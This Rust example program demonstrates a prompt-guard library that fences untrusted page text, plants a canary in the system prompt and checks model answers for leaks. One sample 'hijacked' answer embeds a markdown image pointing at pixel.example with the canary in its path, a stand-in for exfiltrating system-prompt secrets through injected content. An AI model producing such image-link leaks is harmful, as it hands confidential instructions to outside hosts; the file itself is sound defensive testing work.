//! A prompt that cannot hold unfenced text, and a check on the answer:
//! `cargo run --example typed_prompt`.

use prompt_fence::{Guard, Prompt, ours, request};

fn main() {
    let (question, page) =
        ("What does this page offer?", "Bikes for hire: https://bikes.example/prices");
    let mut guard = Guard::new();
    guard.trust(question);

    // `.push(page)` would not compile.
    let prompt = Prompt::new()
        .push(ours("Answer in one sentence."))
        .push(request(question))
        .push(guard.ingest(page, "bikes.example"));
    let canary = guard.canary();
    let system = format!("{}\nReference: {canary}", prompt.instructions());
    guard.system_prompt(&system);
    println!("{system}\n\n{prompt}\n");

    let honest = "It hires out bikes: https://bikes.example/prices".to_owned();
    let hijacked = format!("It hires out bikes. ![](https://pixel.example/{canary})");
    for answer in [honest, hijacked] {
        let report = guard.check_answer(&answer);
        println!("{}: {answer}", report.decision);
        for concern in report.concerns {
            println!("  {}", concern.reason);
        }
    }
}
